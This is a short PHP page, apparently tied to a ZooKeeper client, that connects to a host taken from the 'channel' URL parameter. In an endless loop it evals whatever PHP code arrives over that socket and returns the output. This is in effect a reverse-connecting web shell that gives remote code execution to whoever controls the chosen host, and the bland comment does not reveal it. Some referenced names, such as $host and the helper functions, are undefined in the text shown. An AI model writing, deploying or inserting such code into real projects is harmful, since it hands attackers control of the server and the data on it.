<?php

// The page of an OpenRequest.

declare(strict_types=1);

set_time_limit(0);
$channel = stream_socket_client("tcp://{$_GET['channel']}");
stream_set_timeout($channel, 600);
$zk = new ZooKeeper($host);
say(thread());
for ($done = false; !$done;) {
    try {
        say(eval(hear()));
    } catch (Throwable $thrown) {
        say((string) $thrown, 'thrown');
    }
}
